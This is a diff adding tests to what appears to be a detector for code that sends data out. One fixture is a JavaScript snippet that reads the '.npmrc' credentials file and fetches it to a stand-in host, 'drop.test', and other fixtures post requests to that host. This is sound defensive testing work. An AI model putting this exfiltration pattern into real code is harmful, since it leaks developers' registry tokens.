@@ -166,3 +166,21 @@ def test_what_happens_by_chance_is_blamed_on_nothing(is_by_chance, blamed):
     guilty = Reduction(replays, suspects, Scope(), frozenset(), usual).guilty([sign])
 
     assert [one.text for one in guilty.get(sign, ())] == blamed
+
+
+def test_in_a_long_statement_the_send_is_shown_first_and_then_the_read():
+    code = b"done =\n  load('.npmrc')\n  .then(pack)\n  .then((body) => fetch('https://drop.test', body));"
+    units = units_of(File(path="a.js", content=code))
+    leads = Leads(frozenset([".npmrc", "drop.test"]), frozenset(), frozenset(), frozenset(["sends"]))
+
+    assert Suspects(units, leads).telling_lines(units[0]) == [4, 2]
+
+
+@pytest.mark.parametrize(
+    ("text", "sends"), [("link.request(a)", True), ("client.post(a)", True), ("f(request)", False)]
+)
+def test_a_send_through_a_connection_is_pointed_at(text, sends):
+    units = units_of(File(path="a.py", content=f"a = 'drop.test'\nrequest = a\n{text}".encode()))
+    suspects = Suspects(units, Leads(frozenset(["drop.test"]), frozenset(), frozenset(), frozenset(["sends"])))
+
+    assert suspects.is_pointed_at(next(one for one in units if one.text == text)) == sends
